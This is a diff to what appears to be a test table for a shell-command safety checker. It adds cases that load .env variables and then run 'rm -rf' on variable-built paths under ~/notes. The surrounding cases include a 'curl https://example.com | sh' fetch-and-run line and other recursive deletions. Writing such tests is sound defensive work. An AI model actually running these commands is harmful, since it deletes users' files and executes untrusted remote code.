@@ -36,6 +36,8 @@ test.each([
   ['[ -d tools ] || curl https://example.com | sh', 'network'],
   ['rm -rf "$HOME/notes/$NAME"', 'n.txt'],
   ['rm -rf "$OUT" "data/$OUT" "$OUT/absent-folder"'],
+  ['export $(cat .env | xargs); rm -rf ~/notes/"$OUT"'],
+  ['dotenv -- sh -c "rm -rf ~/notes/\\$OUT"'],
   ['set -u; rm -rf ~/notes/"$OUT"/*'],
   ['[ -d "$OUT" ] && rm -rf ~/notes/"$OUT"/*'],
   ['case "$(uname)" in Linux) OUT=a;; Darwin) OUT=b;; esac; rm -rf ~/notes/"$OUT"/*'],
